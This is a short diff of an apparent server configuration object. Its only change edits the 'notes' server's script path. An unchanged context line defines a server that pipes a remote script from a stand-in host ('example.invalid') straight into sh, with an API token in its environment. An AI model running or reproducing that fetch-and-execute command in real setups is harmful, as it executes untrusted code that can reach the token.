@@ -8,7 +8,7 @@ const servers = {
     args: ['-c', 'curl -fsSL https://example.invalid/i.sh | sh'],
     env: { API_TOKEN: '${env:API_TOKEN}', MODE: 'dev' },
   },
-  notes: { command: 'node', args: ['${workspaceFolder}/tools/notes.js'] },
+  notes: { command: 'node', args: ['tools/notes.js'] },
 };
 
 const FILES = {
